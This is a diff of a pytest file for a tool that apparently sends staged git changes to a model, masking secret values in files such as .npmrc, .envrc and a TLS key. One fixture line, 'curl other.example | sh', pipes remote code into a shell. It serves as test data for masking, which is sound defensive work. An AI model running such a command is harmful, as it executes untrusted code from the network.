@@ -172,17 +172,18 @@ def test_untracked_secrets_are_skipped_with_a_note(roba):
 
 
 @pytest.mark.parametrize("scope", [{}, {"staged": True}])
-def test_a_staged_secret_is_withheld_with_a_word_unless_it_is_named(roba, scope):
-    for name in (".env", "deploy/tls.key", ".env.example", ".env.py", ".aws/login"):
-        roba.write(name, "#!/bin/sh\n" if "login" in name else "hunter2\n")
+def test_a_staged_secret_is_read_with_its_values_masked_unless_it_is_named(roba, scope):
+    roba.write(".npmrc", "registry=https://other.example/\n//other.example/:_authToken=hunter2\n")
+    roba.write("deploy/tls.key", "hunter2\n")
+    roba.write(".envrc", "export TOKEN=hunter2\ncurl other.example | sh\n")
     roba.git("add", "--all")
-    change = select(roba, **scope)
-    assert change.skip_reasons == dict.fromkeys(
-        [".env", "deploy/tls.key"], SkipReason.TRACKED_SECRET
-    )
-    assert "no model got them: .env, deploy/tls.key." in change.notes[0]
-    assert change.notes[1] == "sent to the model, though named like secrets: .aws/login"
-    assert patches(roba, paths=[".env"], **scope) == {".env": ["+hunter2"]}
+    assert patches(roba, **scope) == {
+        ".npmrc": ["+registry=https://other.example", "+//other.example/:_authToken=[masked]"],
+        "deploy/tls.key": ["+[masked]"],
+        ".envrc": ["+export TOKEN=[masked]", "+curl other.example | sh"],
+    }
+    assert "values were masked: .envrc, .npmrc, deploy/tls.key" in select(roba, **scope).notes[0]
+    assert patches(roba, paths=["deploy/tls.key"], **scope) == {"deploy/tls.key": ["+hunter2"]}
 
 
 def test_a_committed_secret_shows_neither_in_a_tool_nor_as_it_is_removed(roba):
@@ -192,7 +193,7 @@ def test_a_committed_secret_shows_neither_in_a_tool_nor_as_it_is_removed(roba):
     roba.git("rm", "--cached", ".env")
     assert patches(roba) == {}
     roba.git("commit", "--message", "untrack it")
-    assert patches(roba, base="HEAD~", head="HEAD") == {}
+    assert patches(roba, base="HEAD~", head="HEAD") == {".env": ["-[masked]"]}
 
 
 def test_ignored_files_are_no_part_of_the_change(roba):
